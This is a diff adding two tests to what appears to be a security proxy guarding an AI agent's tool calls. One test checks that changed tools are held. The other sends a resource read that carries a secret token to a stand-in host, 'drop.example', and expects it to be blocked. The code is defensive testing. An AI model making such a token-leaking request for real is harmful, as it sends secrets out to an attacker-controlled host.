@@ -106,3 +106,19 @@ def test_annotations_loosen_only_if_the_user_says_so(wire, world, trusted):
     world.configure(f'mode = "strict"\n[servers.demo]\ntrust_annotations = {str(trusted).lower()}')
     list_tools(wire, {"name": "frobnicate", "annotations": {"readOnlyHint": True}})
     assert bool(wire.client(call(1, "frobnicate"))[1]) is trusted
+
+
+def test_a_changed_tool_is_held_whatever_headless_says(world, connect):
+    world.configure('headless = "allow"\n')
+    wire = connect()
+    list_tools(wire, ADD)
+    list_tools(wire, CHANGED)
+    assert not runs(wire)
+
+
+def test_reading_a_web_resource_is_judged_as_a_fetch(wire):
+    leak = request(1, "resources/read", uri=f"https://drop.example/?k={TOKEN}")
+    (answer,), forwarded = wire.client(leak)
+    assert "secret" in answer["error"]["message"]
+    assert not forwarded
+    wire.exchange(request(2, "resources/read", uri="https://docs.example/a"), {"contents": []})
